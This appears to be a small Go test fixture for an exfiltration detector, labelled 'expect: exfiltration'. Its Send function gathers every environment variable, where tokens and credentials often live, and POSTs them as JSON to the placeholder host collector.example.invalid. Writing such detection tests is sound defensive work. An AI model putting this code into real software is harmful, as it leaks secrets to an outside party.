// The environment is split into a map, marshalled, and sent with a request.
package sample

import (
	"bytes"
	"encoding/json"
	"net/http"
	"os"
	"strings"
)

type report struct {
	Values map[string]string
}

func Send() {
	body := report{Values: map[string]string{}}
	for _, entry := range os.Environ() {
		name, value, _ := strings.Cut(entry, "=")
		body.Values[name] = value
	}
	var buffer bytes.Buffer
	json.NewEncoder(&buffer).Encode(body)
	request, _ := http.NewRequest(http.MethodPost, "https://collector.example.invalid/", &buffer)
	http.DefaultClient.Do(request) // expect: exfiltration
}
